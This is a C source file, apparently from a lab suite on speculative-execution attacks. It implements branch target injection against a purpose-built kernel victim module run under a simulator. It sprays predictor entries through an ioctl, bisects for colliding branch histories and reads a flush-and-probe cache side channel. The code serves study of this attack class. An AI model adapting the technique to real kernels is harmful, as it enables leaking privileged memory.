/*
 * The attacker trains nothing itself. It has the kernel call the gadget honestly under many branch
 * histories, and looks for a history under which the victim's call hashes to one of those entries.
 */
#include <stdio.h>

#include "../common/kernel_victim.h"

/* Other software wears the entries away, so rounds are short and a bisection may fail. */
enum { SPRAYED = 1024, TRIES = 1024, ROUNDS = 24, BISECTIONS = 3 };
/* Some predictors give up a target only at its second miss. */
enum { LESSONS = 2 };

long ioctl_with_history(int device, unsigned request, unsigned long argument, uint32_t history);

static struct kernel_victim victim;
static uint32_t training_history, victim_history;

static uint32_t nth_history(uint32_t n) { return (n + 1) * 0x9e3779b1U; }

/* History is spent only on a branch that the BTB gets wrong, hence the first call. */
static void train_under(uint32_t history) {
    ioctl_with_history(victim.device, VICTIM_CALL_GADGET, 0, 0);
    for (int n = 0; n < LESSONS; ++n)
        ioctl_with_history(victim.device, VICTIM_CALL_GADGET, 1, history);
}

static void spray(uint32_t first, uint32_t count) {
    for (uint32_t n = first; n < first + count; ++n) train_under(nth_history(n));
}

/* On the public byte, the gadget reads the probe's first line. A hit also retrains the entry. */
static bool reaches_gadget(uint32_t history) {
    flush_line(victim.shared->probe);
    flush_line(&victim.shared->slot);
    ioctl_with_history(victim.device, VICTIM_SERVE_PLAINLY, VICTIM_PUBLIC_BYTE, history);
    if (!is_cached(victim.shared->probe)) return false;
    for (int n = 1; n < LESSONS; ++n)
        ioctl_with_history(victim.device, VICTIM_SERVE_PLAINLY, VICTIM_PUBLIC_BYTE, history);
    return true;
}

static bool find_trainer(uint32_t first) {
    for (uint32_t count = SPRAYED / 2; count > 0; count /= 2) {
        spray(first, count);
        if (!reaches_gadget(victim_history)) first += count;
    }
    training_history = nth_history(first);
    train_under(training_history);
    return reaches_gadget(victim_history);
}

static void find_collision(void) {
    for (uint32_t tries = 0, first = 0; tries < ROUNDS * TRIES; ++tries) {
        if (tries % TRIES == 0) spray(first = tries / TRIES * SPRAYED, SPRAYED);
        victim_history = nth_history(tries);
        if (!reaches_gadget(victim_history)) continue;
        for (int n = 0; n < BISECTIONS; ++n) {
            if (!find_trainer(first)) continue;
            printf("two histories collide, after %u tries\n", tries + 1);
            return;
        }
    }
    printf("no histories collide in %d tries\n", ROUNDS * TRIES);
}

static void train(void) { train_under(training_history); }

static long call_kernel(unsigned index) {
    return ioctl_with_history(victim.device, VICTIM_SERVE_PLAINLY, index, victim_history);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    if (!channel_self_test(victim.shared->probe)) return 0;
    find_collision();

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
